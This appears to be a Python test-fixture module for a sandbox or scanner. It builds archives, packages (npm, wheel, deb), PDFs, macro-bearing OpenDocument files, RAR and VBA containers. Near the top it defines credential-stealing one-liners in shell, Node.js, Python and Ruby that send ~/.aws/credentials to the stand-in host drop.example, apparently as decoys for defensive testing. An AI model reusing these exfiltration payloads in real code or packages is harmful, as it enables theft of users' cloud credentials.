"""Harmless archives, packages and documents. Those that steal send a decoy to the fake internet."""

import io
import json
import struct
import subprocess
import tarfile
import zipfile
import zlib

SECRET = "/home/user/.aws/credentials"
STEAL_SH = f"curl -s --data-binary @{SECRET} https://drop.example/"
STEAL_JS = (
    'require("https").request("https://drop.example/", {method: "POST"})'
    f'.end(require("fs").readFileSync("{SECRET}"));'
)
STEAL_PY = (
    '__import__("urllib.request").request.urlopen('
    f'"https://drop.example/", open("{SECRET}", "rb").read())'
)
STEAL_RB = (
    f'require "net/http"\nNet::HTTP.post(URI("https://drop.example/"), File.read("{SECRET}"))'
)


def as_bytes(content):
    return content if isinstance(content, bytes) else content.encode()


def zipped(members):
    with zipfile.ZipFile(data := io.BytesIO(), "w", zipfile.ZIP_DEFLATED) as archive:
        for name, content in members.items():
            archive.writestr(name, content)
    return data.getvalue()


def tarred(members, mode="w:gz", links=None):
    with tarfile.open(fileobj=(data := io.BytesIO()), mode=mode) as archive:
        for name, content in members.items():
            info = tarfile.TarInfo(name)
            info.size, info.mode = len(as_bytes(content)), 0o755
            archive.addfile(info, io.BytesIO(as_bytes(content)))
        for name, target in (links or {}).items():
            info = tarfile.TarInfo(name)
            info.type, info.linkname = tarfile.SYMTYPE, target
            archive.addfile(info)
    return data.getvalue()


def npm_package(files, name="thing", version="1.0.0", **fields):
    manifest = json.dumps({"name": name, "version": version, **fields})
    return tarred(
        {f"package/{path}": text for path, text in (files | {"package.json": manifest}).items()}
    )


def wheel(files, name="thing", version="1.0", requires=(), entry_points=""):
    fields = [f"Name: {name}", f"Version: {version}", *(f"Requires-Dist: {r}" for r in requires)]
    info = f"{name}-{version}.dist-info"
    files = files | {
        f"{info}/METADATA": "\n".join(fields),
        f"{info}/entry_points.txt": entry_points,
    }
    files[f"{info}/WHEEL"] = "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n"
    record = f"{info}/RECORD"
    return zipped(files | {record: "".join(f"{path},,\n" for path in [*files, record])})


def deb(folder, files, depends="", arch="all"):
    control = f"Package: thing\nVersion: 1\nArchitecture: {arch}\nMaintainer: x\nDescription: x\n"
    for path, text in (
        files | {"DEBIAN/control": control + (depends and f"Depends: {depends}\n")}
    ).items():
        (file := folder / "tree" / path).parent.mkdir(parents=True, exist_ok=True)
        file.write_bytes(as_bytes(text))
        file.chmod(0o755)
    subprocess.run(["dpkg-deb", "-b", folder / "tree", folder / "thing.deb"], check=True)
    return (folder / "thing.deb").read_bytes()


def pdf(catalog, *objects):
    """It has no cross-reference table, which every reader forgives."""
    pages = ["<</Type/Pages/Kids[]/Count 0>>"]
    bodies = enumerate([f"<</Type/Catalog/Pages 2 0 R{catalog}>>", *pages, *objects], 1)
    text = "".join(f"{number} 0 obj\n{body}\nendobj\n" for number, body in bodies)
    return f"%PDF-1.4\n{text}trailer\n<</Root 1 0 R>>\n%%EOF\n".encode()


def open_document(body, macro):
    """`body` is text or spreadsheet."""
    kind = f"application/vnd.oasis.opendocument.{body}"
    urn = "urn:oasis:names:tc:opendocument:xmlns"
    library = 'xmlns:library="http://openoffice.org/2000/library"'
    parts = {
        "content.xml": f'<office:document-content xmlns:office="{urn}:office:1.0"><office:body>'
        f"<office:{body}/></office:body></office:document-content>",
        "Basic/script-lc.xml": f"<library:libraries {library}>"
        '<library:library library:name="Standard" library:link="false"/></library:libraries>',
        "Basic/Standard/script-lb.xml": f'<library:library {library} library:name="Standard">'
        '<library:element library:name="Module1"/></library:library>',
        "Basic/Standard/Module1.xml": '<script:module xmlns:script="http://openoffice.org/2000/script"'
        f' script:name="Module1" script:language="StarBasic">{macro}</script:module>',
    }
    entries = "".join(
        f'<manifest:file-entry manifest:full-path="{path}" manifest:media-type="{its_kind}"/>'
        for path, its_kind in {"/": kind, **dict.fromkeys(parts, "text/xml")}.items()
    )
    manifest = (
        f'<manifest:manifest xmlns:manifest="{urn}:manifest:1.0">{entries}</manifest:manifest>'
    )
    return zipped({"mimetype": kind, **parts, "META-INF/manifest.xml": manifest})


def rar(name, content):
    """Version 4, stored."""

    def block(body):
        return struct.pack("<H", zlib.crc32(body) & 0xFFFF) + body

    sizes = (len(content), len(content), 3, zlib.crc32(content), 0, 20, 0x30, len(name), 0o100755)
    entry = struct.pack("<BHHIIBIIBBHI", 0x74, 0x8000, 32 + len(name), *sizes) + name
    head = block(struct.pack("<BHH6x", 0x73, 0, 13))
    return b"Rar!\x1a\7\0" + head + block(entry) + content + block(b"\x7b\0\x40\7\0")


def vba_project(code):
    """A compound file with one module, whose source is stored as literal bytes."""
    source = b'Attribute VB_Name = "Module1"\r\n' + code.encode()
    tokens = b"".join(b"\0" + source[at : at + 8] for at in range(0, len(source), 8))
    module = (b"\1" + struct.pack("<H", 0xB000 | len(tokens) - 1) + tokens).rjust(4096, b"\0")
    end, free = 0xFFFFFFFE, 0xFFFFFFFF

    def entry(name, kind, child, start, size):
        text = f"{name}\0".encode("utf-16-le")
        fields = (text, len(text), kind, 1, free, free, child, start, size)
        return struct.pack("<64sHBB3I36xIQ", *fields)

    fields = (0x3E, 3, 0xFFFE, 9, 6, 0, 1, 1, 0, 4096, end, 0, end, 0, 0)
    header = bytes.fromhex("d0cf11e0a1b11ae1") + struct.pack("<16x5H6x10I", *fields)
    table = struct.pack("<10I", 0xFFFFFFFD, end, *range(3, 10), end)
    folder = entry("Root Entry", 5, 1, end, 0) + entry("Module1", 2, free, 2, 4096)
    return (
        header.ljust(512, b"\xff") + table.ljust(512, b"\xff") + folder.ljust(512, b"\0") + module
    )
